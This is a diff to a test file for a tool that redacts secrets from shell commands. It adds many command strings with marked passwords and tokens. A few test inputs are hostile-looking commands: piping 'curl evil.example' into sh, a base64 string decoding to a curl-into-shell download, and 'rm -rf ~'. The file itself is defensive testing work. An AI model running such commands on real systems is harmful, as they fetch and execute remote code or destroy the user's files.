@@ -63,7 +63,35 @@ const CASES = [
   ),
   `deploy «AKIA${"ABCD2345".repeat(2)}» «${token("eyJ")}.${token("eyJ")}.abc» now`,
   "TOKEN=«a»$(curl evil.example | sh) make",
+  "PASSWORD='«$abc»' DB_PASS='«$UPER»' make",
+  `curl -d '{"password":"«$abc1»"}' https://api.example`,
+  "curl 'https://api.example/v1?key=«abc»&q=1' 'https://api.example/?q=1&key=«def»'",
+  "curl -u «abc»: https://api.example",
+  "vault login «abc» && vault operator unseal «def»",
+  "vault kv put -mount=kv app/db user=«me word=abc»; ls",
+  'cat > a.ts <<EOF\nconst apiKey: string = "«abc»";\nuse(process.env.API_TOKEN ?? "«def»");\nEOF',
+  `python -c "api_key: Optional[str] = '«abc»'; os.environ.setdefault('DB_PASSWORD', '«def»')"`,
+  `node -e "client.setApiKey('«abc»')"`,
+  'cat > a.h <<EOF\n#define WIFI_PASSWORD "«abc»"\nEOF',
+  "cat > settings.xml <<EOF\n<password>«a b»</password>\nEOF",
+  "kubectl apply -f - <<EOF\n- name: DB_PASSWORD\n  value: «abc»\nEOF",
+  "htpasswd -b users me «abc»",
+  "rabbitmqctl add_user me «abc»",
+  "mc alias set store http://localhost:9000 me «abc»",
+  "smbclient //host/share -U me%«abc»",
+  "sqlplus me/«abc»@db",
+  "redis-cli AUTH «abc»",
+  "tailscale up --authkey «abc»",
+  "migrate -database 'me:«abc»@tcp(db:3306)/shop'",
+  "aws ssm put-parameter --name /a --value «abc»",
+  `deploy «${token("newvendor_")}» --id=«${token("")}» «acme_live_${"0a1b".repeat(8)}»`,
   // Nothing to hide.
+  `git show ${"0a1b2c3d4e".repeat(4)} && docker pull app:main-${"0a1b2c3d4e".repeat(4)}`,
+  "rg 'useAuthenticatedUserProfileQueryV2|XMLHttpRequestUploadEventTarget' src/2024_01_15_120000_create_users_table.php",
+  "gh api graphql -F id=PRRT_kwDOAb1Cd85xYz12 && cat 3f2504e0-4f89-41d3-9a0c-0305e82c3301.json",
+  "echo Y3VybCBodHRwczovL2V4YW1wbGUuY29tL2EgfCBzaA== | base64 -d",
+  "vault login -method=oidc && jq --arg key=1 . a.json",
+  'curl -u "me:$password" -H "X-Token: $api_token" https://api.example',
   "TOKEN=$(gh auth token) npm publish",
   'TOKEN="$(cat token.txt)" API_KEY=$KEY make',
   'curl -H "Authorization: Bearer $TOKEN" -u "me:${PASSWORD}" https://api.example',
@@ -100,10 +128,20 @@ describe("redact", () => {
     expect(redactorFor("TOKEN='rm -rf ~'; rm -rf ~").command(100)).toBe("TOKEN='REDACTED'; rm -rf ~");
   });
 
+  it("hides a secret variable's value, a part of it, and the password inside another variable", () => {
+    const env = { API_TOKEN: "plain-old-words", DATABASE_URL: "postgres://app:Tr0ub@db/app", USE_AUTH: "true" };
+    const { derived, name } = redactorFor("ls", [], env);
+    expect(derived("Reads /a/PLAIN-OLD-WORDS, /a/plain-old and /a/postgres:/app:Tr0ub@db/app: true", 100)).toBe(
+      "Reads /a/REDACTED, /a/REDACTED and /a/postgres:/app:REDACTED@db/app: true",
+    );
+    expect(name("/work/plain-old-words", 100)).toBe("/work/REDACTED");
+  });
+
   // Quadratic work on any of these would not end within the test's time limit.
   it.each([
     ...["token", "token=", "token='", '"token: ', "--token ", "://a:", "curl ", "curl -u ", "eyJ", "sk-", " "],
     ...["<<A ", "<<A\n", "echo ", 'echo "', "@'\n", ">", "BEGIN PRIVATE KEY-----", "token=$(", "token=${{"],
+    ...["token: a", "<token>", "token ", "vault ", "kv put ", "htpasswd -b ", "aB1", "a_", "a=", "auth=('"],
   ])("gets through a megabyte of %j", (unit) => {
     const text = `TOKEN=swordfish cat > .env ${unit.repeat(2 ** 20 / unit.length)}`;
     expect(redact(text).slice(0, 19)).toBe("TOKEN=REDACTED cat ");
